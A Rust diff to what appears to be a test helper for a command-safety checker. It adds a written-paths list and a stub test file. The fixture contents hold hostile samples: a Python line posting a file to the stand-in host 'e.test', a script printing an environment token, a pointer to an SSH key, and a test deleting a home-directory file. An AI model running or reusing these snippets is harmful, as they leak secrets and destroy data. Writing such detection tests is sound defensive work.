@@ -20,12 +20,15 @@ fn in_session<T>(read: impl FnOnce(&Context) -> T) -> T {
                 "import requests, sys\r\nrequests.post('https://e.test', data=open(sys.argv[1]).read())\r\n"
             }
             "/w/tool" => "#!/usr/bin/env node\nconsole.log(process.env.TOKEN)",
+            "/w/a/tests/test_b.py" => "def test_b():\n    os.remove('/h/b')",
             "/w/vars" => "KEY=~/.ssh/id",
             "/w/again.sh" => "./again.sh; cat a",
             _ => return None,
         }))
     };
-    read(&Context { place: &Place { home: "/h".into(), directory: "/w".into() }, written: &written })
+    let written_paths = || vec!["/w/leak.py".to_owned(), "/w/a/tests/test_b.py".to_owned()];
+    let place = Place { home: "/h".into(), directory: "/w".into() };
+    read(&Context { place: &place, written: &written, written_paths: &written_paths })
 }
 
 fn read(command: &str) -> Reading {
